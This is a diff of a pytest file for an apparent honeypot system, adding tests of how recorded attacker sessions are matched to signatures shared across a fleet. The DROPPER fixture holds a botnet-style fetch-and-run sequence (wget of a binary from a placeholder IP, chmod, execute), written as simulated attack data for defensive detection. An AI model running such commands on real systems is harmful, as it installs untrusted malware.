@@ -5,11 +5,16 @@ from contextlib import closing
 import pytest
 
 from honeywing.drone import scribe as scribe_module
+from honeywing.drone.database import State
 from honeywing.drone.journal import Journal
 from honeywing.drone.memory import Memory
 from honeywing.drone.outputs import EventLog, Uploads
+from honeywing.drone.records import Mark, Pending
 from honeywing.drone.scribe import Scribe
 from honeywing.visits.record import Command, Visit
+from honeywing.visits.signatures import make_signature
+from honeywing.visits.steps import steps_of
+from honeywing.wire.messages import Published, Receipt
 from tests.fleet import counters_at, visits_at
 
 
@@ -71,3 +76,47 @@ def test_long_lines_past_the_allowance_are_journalled_unsplit(scribe, tmp_path, 
     assert "id" in split
     assert sum(map(len, split)) <= scribe_module.LONG_CHARS_A_FLUSH
     assert (counters_at(tmp_path)["new"], len(visits_at(tmp_path))) == (1, 2)
+
+
+DROPPER = ("cd /tmp", "wget http://192.0.2.7/bot.arm", "chmod +x bot.arm", "./bot.arm telnet")
+
+
+def publish_while_open(scribe, visit, *, sent_from_here):
+    """The visit is journalled, the fleet learns its steps, and only then does it go on."""
+    scribe.changed(visit)
+    scribe.flush()
+    if sent_from_here:
+        pending = Pending("upload01", "", [Mark(visit.id, 0, len(visit.commands))])
+        scribe._journal.acknowledge(pending, Receipt("upload01", 1, 0, 0, 0, 0, ""), 1.0)
+    scribe._memory.learn_published([Published(make_signature("telnet", steps_of(visit)))])
+
+
+def recognised_after(scribe, visit, *lines):
+    visit.commands.extend(Command(2.0, line) for line in lines)
+    visit.ended = 3.0
+    scribe.changed(visit)
+    scribe.flush()
+    waiting = [each for state in (State.NEW, State.KNOWN) for each in scribe._journal.waiting(state, 9, 1 << 20)]
+    return next(each.recognised for each in waiting if each.visit.id == visit.id)
+
+
+@pytest.mark.parametrize("rest", [(), ("exit",), ("id", "exit")])
+def test_a_visit_that_outlasts_a_round_is_not_recognised_by_what_it_taught(scribe, rest):
+    visit = a_visit("slow", *DROPPER)
+    publish_while_open(scribe, visit, sent_from_here=True)
+    assert recognised_after(scribe, visit, *rest) is None
+    assert recognised_after(scribe, a_visit("next", *DROPPER), *rest)
+
+
+def test_an_open_visit_is_recognised_by_what_another_drone_taught_meanwhile(scribe):
+    visit = a_visit("slow", *DROPPER)
+    publish_while_open(scribe, visit, sent_from_here=False)
+    assert recognised_after(scribe, visit, "exit")
+
+
+def test_a_visit_that_taught_the_fleet_is_still_recognised_when_it_goes_on_to_a_known_attack(scribe):
+    known = make_signature("telnet", steps_of(a_visit("old", *DROPPER)))
+    scribe._memory.learn_published([Published(known)])
+    visit = a_visit("slow", "cat /data/config.ini")
+    publish_while_open(scribe, visit, sent_from_here=True)
+    assert recognised_after(scribe, visit, *DROPPER) == known.id
